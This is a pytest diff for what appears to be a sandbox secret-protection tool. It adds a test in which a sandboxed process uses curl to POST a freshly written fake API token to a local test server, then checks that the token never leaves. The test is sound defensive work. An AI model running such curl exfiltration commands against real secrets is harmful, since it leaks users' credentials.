@@ -3,6 +3,7 @@
 import pytest
 
 from tests.support.box import SECRET, WIDE
+from tests.support.servers import serve
 
 KEY = "x" + SECRET
 STORES = [
@@ -165,3 +166,15 @@ def test_a_credential_never_moves_to_where_it_would_get_no_placeholder(each, is_
 def test_untracked_settings_that_are_too_large_to_search_show_nothing(box):
     box.write({".npmrc": SETTINGS[".npmrc"].format(KEY) + "#\n" * 600_000})
     assert box.lands("cat .npmrc", None).out == ""
+
+
+@pytest.mark.parametrize("pause", ["0", "0.3"])
+def test_a_secret_that_the_host_makes_meanwhile_never_leaves(box, pause):
+    with serve() as server:
+        policy = WIDE + f"network: {{allow: ['{server.url.removeprefix('http://')}']}}\n"
+        process = box.paused(
+            f"curl -s -d early {server.url}/ >&2; sleep {pause}", f'curl -s -d "$go" {server.url}/', policy
+        )
+        box.write({"src/.env": "API_TOKEN=late-3f9a1c7e5b2d8046\n"})
+        assert box.finish(process, "late-3f9a1c7e5b2d8046\n").code == 121
+    assert [request.body for request in server.seen] == [b"early"]
